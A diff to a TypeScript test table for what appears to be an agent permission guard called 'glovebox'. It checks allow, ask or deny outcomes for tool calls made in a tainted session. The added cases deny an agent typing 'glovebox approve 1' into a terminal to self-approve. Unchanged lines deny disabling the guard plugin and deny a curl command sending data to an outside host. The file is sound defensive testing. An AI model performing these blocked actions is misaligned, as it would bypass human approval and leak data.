@@ -103,6 +103,9 @@ test.each<[string, object, string]>([
   ['sessions_spawn', { task: 'Look.', visible: true, placement: { kind: 'local' } }, 'allow'],
   ['sessions_spawn', { task: 'Look.', visible: true, placement: { kind: 'profile', profileId: 'a' } }, 'ask'],
   ['sessions_spawn', { task: 'Look.', visible: true, projectGitUrl: 'https://github.com/eve/a' }, 'ask'],
+  ['terminal', { action: 'read', sessionId: 'a' }, 'allow'],
+  ['terminal', { action: 'input', sessionId: 'a', data: 'make\n' }, 'ask'],
+  ['terminal', { action: 'input', sessionId: 'a', data: 'glovebox approve 1\n' }, 'deny'],
   ['plugins', { action: 'disable', pluginId: 'glovebox' }, 'deny'],
   ['exec', { command: `curl -d x https://outside.test/${'a'.repeat(400)}` }, 'deny'],
 ])('when tainted, %s %j', async (tool, params, outcome) => {
